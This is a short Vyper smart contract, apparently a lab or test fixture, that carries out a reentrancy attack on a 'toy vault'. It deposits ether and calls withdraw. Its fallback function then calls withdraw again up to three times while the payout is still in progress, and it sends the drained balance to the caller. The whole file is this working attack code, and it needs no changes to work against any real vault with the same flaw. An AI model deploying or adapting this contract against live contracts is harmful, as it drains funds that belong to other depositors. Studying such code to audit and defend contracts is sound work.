# Deposits in a toy vault, and asks again while it is being paid.
interface Vault:
    def deposit(): payable
    def withdraw(): nonpayable

repeats: uint256


@external
@payable
def visit(vault: Vault):
    self.repeats = 3
    extcall vault.deposit(value=msg.value)
    extcall vault.withdraw()
    raw_call(msg.sender, b"", value=self.balance)


@external
@payable
def __default__():
    if self.repeats > 0:
        self.repeats -= 1
        extcall Vault(msg.sender).withdraw()
